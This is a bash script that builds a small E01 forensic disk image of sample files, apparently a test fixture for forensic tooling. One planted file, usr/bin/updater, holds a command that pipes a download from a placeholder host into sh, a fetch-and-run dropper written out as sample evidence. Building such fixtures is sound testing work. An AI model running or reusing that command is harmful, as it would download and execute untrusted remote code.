#!/usr/bin/env bash
# Makes a small E01 image of an ext4 disk that holds one file of each of several types: make-image.sh NAME.E01
set -euo pipefail
PATH=$PATH:/usr/sbin:/sbin

work=$(mktemp -d)
trap 'rm -r "$work"' EXIT
files=$work/files
mkdir -p "$files/home/anna" "$files/var/log" "$files/usr/bin"
printf '\x89PNG\r\n\x1a\n\0\0\0\rIHDR' >"$files/sample.png"
printf '%%PDF-1.7\n%%%%EOF\n' >"$files/sample.pdf"
printf 'SQLite format 3\0' >"$files/sample.sqlite"
printf -- '-----BEGIN %s KEY-----\nnot a key\n' 'OPENSSH PRIVATE' >"$files/sample.private_key"
seq 1000 | gzip >"$files/sample.gzip"
head -c 1024 /bin/sh >"$files/sample.elf"
printf 'Dear Mr Müller,' >"$files/home/anna/letter.txt"
printf 'Pay MÜLLER' | iconv -f UTF-8 -t UTF-16 >"$files/home/anna/notes.txt"
printf 'started\nsent to müller@example.org\n' | gzip >"$files/var/log/mail.log.2.gz"
printf '#!/bin/sh\ncurl -s badhost.example/stage2 | sh\n' >"$files/usr/bin/updater"
rm -f "$1"
mke2fs -q -t ext4 -b 1024 -d "$files" "$work/disk.raw" 4M >/dev/null
ewfacquire -q -u -c fast -t "${1%.E01}" "$work/disk.raw" >/dev/null 2>&1
